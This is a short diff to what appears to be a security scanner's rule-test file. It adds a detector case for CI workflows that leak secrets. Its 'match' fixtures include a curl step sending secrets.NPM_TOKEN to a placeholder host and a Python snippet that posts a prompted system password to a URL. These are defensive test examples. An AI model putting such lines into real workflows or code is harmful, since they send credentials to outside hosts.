@@ -214,3 +214,8 @@ examples:
       - { files: { a.py: "word = getpass(\"Your system password: \")\nrequests.post(url, data=word)" } }
     pass:
       - { files: { a.py: "word = getpass(\"Your Notes password: \")\nrequests.post(url, data=word)" } }
+  script.key-misdirected/workflow:
+    match:
+      - { files: { a.yml: 'run: curl -d "${{ secrets.NPM_TOKEN }}" https://example.invalid' } }
+    pass:
+      - { files: { a.yml: 'run: curl -d "${{ github.sha }}" https://example.invalid' } }
